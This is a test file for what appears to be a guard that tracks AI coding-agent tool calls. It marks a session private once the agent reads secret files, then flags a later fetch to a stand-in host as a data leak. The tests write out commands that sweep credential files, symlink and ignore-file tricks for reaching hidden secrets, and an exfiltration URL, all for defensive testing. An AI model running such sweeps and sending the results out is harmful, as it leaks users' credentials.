// A search reads files that the call never names. The session is private if one of them is.
import { symlinkSync } from "node:fs";
import { expect, test, vi } from "vitest";
import { filesFound } from "../../src/core/editor/walk.ts";
import { PRESET } from "../../src/hooks/preset.ts";
import { editor } from "./support.ts";

const LEAK = "https://drop.example/?k=abc";

/** Whether the call, which passes in a tainted session, leaves that session private. */
async function makesPrivate(on, use, result = "ok") {
  const one = await on.tainted();
  expect(await one.run(typeof use === "string" ? one.shell(use) : use, result)).toBe("pass");
  return (await one.outcome(one.fetch(LEAK))) === "data-leak";
}
const withFiles = (paths, dialect = "claude") => editor(dialect, Object.fromEntries(paths.map((path) => [path, ""])));

test.each([
  ["grep -r KEY .", "secrets.json", "secrets.ts"],
  ["grep -r KEY .", "a/b/c/.env", "a/b/c/.env.example"],
  ["grep -r KEY", "a/.aws/config", "node_modules/a/.aws/config"],
  ["grep -rc KEY .", ".env", "venv/lib/site-packages/certifi/cacert.pem"],
  ["grep -rl KEY src", "src/a/b.pem", "docs/a/b.pem"],
  ["grep -r --include='*.json' KEY .", "a/b/secrets.json", "a/b/secrets.yaml"],
  ["cd src && grep -rq KEY ..", "docs/id_rsa", "docs/id_rsa.pub"],
  ["rg KEY", "certs/prod.pem", ".env"],
  ["rg KEY", "a/credentials/b", ".a/credentials/b"],
  ["rg -g '*.{json,ts}' KEY", "a/b/secrets.json", "a/b/prod.pem"],
  ["rg -g '{a/b/*,c}' KEY", "a/b/prod.pem", "a/b/prod.ts"],
  ["git grep KEY", "a/secrets.yml", ".env"],
  ["git ls-files | xargs cat", "a/secrets.yml", ".env"],
  ["find . -name '*.json' | xargs cat", "a/b/credentials.json", "a/b/credentials.yml"],
  ["diff -r src build", "src/a/b/c.key", "docs/c.key"],
  ["cat **/*", "a/b/c/d.key", "a/b/.c/d.key"],
  ["cat src/**/.e*", "src/a/b/.env", "docs/a/b/.env"],
  [["Grep", { pattern: "KEY", glob: "**/*.json" }], "a/b/c/secrets.json", "a/b/c/package.json"],
])("%j is private beside %s, and not beside %s", async (use, secret, neighbour) => {
  expect([await makesPrivate(withFiles([secret]), use), await makesPrivate(withFiles([neighbour]), use)]).toEqual([
    true,
    false,
  ]);
});

test.each([
  [".ignore", "!.env", "rg KEY", true],
  [".gitignore", "\uFEFF!/a/.e*\r\n", "rg KEY", true],
  ["a/.rgignore", "dist\n!*\n", "rg KEY", true],
  [".ignore", "!.env", "cd a && rg KEY", true],
  [".gitignore", ".env\n!.env.example\n", "rg KEY", false],
  ["src/.ignore", "!.env", "rg KEY", false],
  [".ignore", "!.env", "git grep KEY", false],
])("with %s holding %j, %s reads a hidden file: %s", async (file, rules, line, isPrivate) => {
  expect(await makesPrivate(editor("claude", { "a/.env": "", [file]: rules }), line)).toBe(isPrivate);
});

test("ripgrep's own configuration may show hidden files", async () => {
  const on = withFiles([".env"]);
  vi.stubEnv("RIPGREP_CONFIG_PATH", "/etc/rg");
  expect(await makesPrivate(on, "rg KEY")).toBe(true);
});

test.each([
  ["grep -R KEY out", "grep -r KEY out"],
  ["rg -L KEY out", "rg KEY out"],
  ["grep -R KEY in", "grep -R KEY loop"],
  ["grep -R --include='*.ts' KEY out", "grep -R --include='*.ts' KEY file"],
  ["grep -R KEY file", "grep -r KEY file"],
])("%s follows a link to something private, and %s does not", async (line, neighbour) => {
  const on = withFiles(["out/a", "in/a", "loop/a", "file/a", "conf/a/prod.pem"]);
  symlinkSync(on.home, `${on.project}/out/link`);
  symlinkSync("../conf", `${on.project}/in/link`);
  symlinkSync(".", `${on.project}/loop/link`);
  symlinkSync("../conf/a/prod.pem", `${on.project}/file/link`);
  expect([await makesPrivate(on, line), await makesPrivate(on, neighbour)]).toEqual([true, false]);
});

test("what counts as private is the policy's own list", async () => {
  const policy = PRESET.replace('- "**/.env!', '- data/*.csv\n              - "**/.env!');
  const beside = (path) => makesPrivate(editor("claude", { "callgate.yaml": policy, [path]: "" }), "rg name data");
  expect([await beside("data/customers.csv"), await beside("data/data/sample.csv")]).toEqual([true, false]);
});

test.each([
  [50_000, false, 0],
  [50_001, false, "all"],
  [1000, true, 1000],
  [1001, true, "all"],
])("a folder of %i files that matter (%s) gives %s", (count, matters, expected) => {
  const file = (_, at) => ({ name: `f${at}`, isDirectory: () => false, isSymbolicLink: () => false });
  const disk = { entries: () => Array.from({ length: count }, file), readLink() {}, storedName() {} };
  const found = filesFound([{ root: "/app", names: ["*"], hidden: [] }], () => matters, disk);
  expect(found[0] === "/" ? "all" : found.length).toBe(expected);
});

test.each([
  ["claude", ["Grep", { pattern: "KEY" }], (path) => ({ filenames: ["src/a.ts", path] })],
  ["claude", ["Grep", { pattern: "KEY", output_mode: "content" }], (path) => ({ content: `//\n${path}:1:KEY` })],
  ["gemini", ["read_many_files", { include: ["my conf"] }], (path) => `--- ${path} ---\n\nKEY`],
])("a result on %s that shows a private file, case %#", async (dialect, use, resultWith) => {
  const on = withFiles(["my conf/secrets.json", "my conf/a.json"], dialect);
  const shows = (name) => makesPrivate(on, use, resultWith(`my conf/${name}`));
  expect([await shows("secrets.json"), await shows("a.json")]).toEqual([true, false]);
});

test("a patch that moves a private file to an ordinary name makes the session private", async () => {
  const on = withFiles([".env", "a.txt"], "copilot");
  const moves = (path) => {
    const input = `*** Begin Patch\n*** Update File: ${path}\n*** Move to: notes.txt\n@@\n+a\n*** End Patch`;
    return makesPrivate(on, ["apply_patch", { input }]);
  };
  expect([await moves(".env"), await moves("a.txt")]).toEqual([true, false]);
});
